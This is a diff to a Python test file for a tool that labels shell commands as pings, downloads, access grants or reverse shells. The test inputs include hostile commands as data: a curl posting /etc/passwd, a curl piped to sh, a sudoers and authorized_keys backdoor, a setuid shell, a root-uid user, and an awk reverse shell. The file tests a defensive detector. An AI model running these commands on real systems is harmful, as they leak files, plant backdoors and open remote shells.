@@ -68,14 +68,27 @@ def test_a_profile_that_sources_another_is_not_blamed_for_it(root):
 def test_pings_are_told_from_downloads(root):
     url = "https://example.com/x"
     pings = [f"curl -so /dev/null {url}", f"curl {url} &>/dev/null", f"wget -qO- {url} >/dev/null",
-             f"wget --spider {url}", "curl -f 127.0.0.1:80/x", "wget http://[::1]/x"]
-    downloads = [f"curl {url} 2>/dev/null", f"wget {url} >/dev/null", f"curl -sO {url} >/dev/null",
+             f"wget --spider {url}", "curl -f 127.0.0.1:80/x", "wget http://[::1]/x",
+             f"curl {url} 2>/dev/null", f"curl -s {url} | grep -q ok || logger down",
+             f"curl -fsS {url} >>/var/log/h.log", "curl --fail 192.0.2.1/health",
+             f'test "$(curl {url})" = ok', f"curl -o /dev/null -w x {url} >/var/h"]
+    downloads = [f"curl {url} >x", f"wget {url} >/dev/null", f"curl -sO {url} >/dev/null",
                  f"curl -o /dev/null -o x {url} {url}", f"curl -d @/etc/passwd {url} >/dev/null",
-                 "curl http://localhost@example.com/", "curl http://127.0.0.1.example.com/",
-                 f"curl localhost {url}"]
+                 "curl -o x http://localhost@example.com/", "curl -o x http://127.0.0.1.example.com/",
+                 f"curl -o x localhost {url}", "curl 192.0.2.1/x", f"curl {url} | tar x",
+                 f"curl {url} | tail -n +2 >x", f"A=$(curl {url})", f'echo "$(curl {url})" >x']
     same(jobs(root, *pings, *downloads).column("hints"),
          [["pings_url"]] * len(pings) + [["downloads"]] * len(downloads))
     assert "runs_download" in jobs(root, "curl localhost/x | sh")[0]["hints"]
+
+
+def test_what_grants_access_again(root):
+    granting = ["echo k >>~/.ssh/authorized_keys", "echo r | tee -a /etc/sudoers", "chmod u+s /bin/sh",
+                "useradd -o -u 0 a"]
+    other = ["cp /etc/passwd /var/backups", "chmod 2775 /srv", "chmod 644 /opt/a", "awk 1 /etc/passwd"]
+    same(jobs(root, *granting, *other).column("hints"), [["grants_access"]] * 4 + [[]] * 4)
+    relay = """awk 'BEGIN{s="/inet/tcp/0/192.0.2.1/1";s|&getline c;c|getline}'"""
+    same(jobs(root, relay, ". /etc/app/.env").column("hints"), [["reverse_shell"], []])
 
 
 def test_what_installs_itself_again(root):
